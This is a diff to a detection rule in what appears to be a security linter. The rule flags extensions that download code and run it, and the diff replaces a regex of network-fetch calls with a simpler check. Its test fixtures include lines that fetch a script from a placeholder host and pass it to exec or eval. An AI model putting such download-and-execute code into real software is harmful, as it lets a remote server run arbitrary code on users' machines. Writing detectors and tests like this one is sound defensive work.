@@ -1,11 +1,6 @@
 import { hook, launch, script } from "../examples.ts";
 import { defineRule } from "../rule.ts";
 import { downloadsRunIn } from "../signs/downloads.ts";
-import { flowsInto } from "../signs/flow.ts";
-import { weighed } from "../signs/standing.ts";
-
-const FETCHES =
-  /\b(?:urlopen|(?:requests|httpx|axios)\.(?:get|post)|fetch|URI\.open|DownloadString)\s?\(|Net::HTTP|\b(?:iwr|irm|Invoke-(?:WebRequest|RestMethod))\b/;
 
 export default defineRule({
   id: "TW504",
@@ -15,15 +10,7 @@ export default defineRule({
   confidence: "high",
   why: "The real program lives on a server, so reviewing or pinning the extension says nothing about what it will do.",
   remedy: "Ship the code with the extension, and fetch only data.",
-  *check(surface) {
-    yield* downloadsRunIn(surface, true);
-    for (const { code, span } of flowsInto(surface, FETCHES))
-      yield* weighed(
-        code.origin,
-        { span, subject: code.subject, severity: "critical", message: "a response is run as code" },
-        "high",
-      );
-  },
+  check: (surface) => downloadsRunIn(surface, true),
   shouldFlag: [
     script("update.py", 'reply = requests.get("https://get.example/u.py")\nexec(reply.text)'),
     script("update.js", 'fetch("https://get.example/u.js")\n  .then((reply) => reply.text())\n  .then(eval);'),
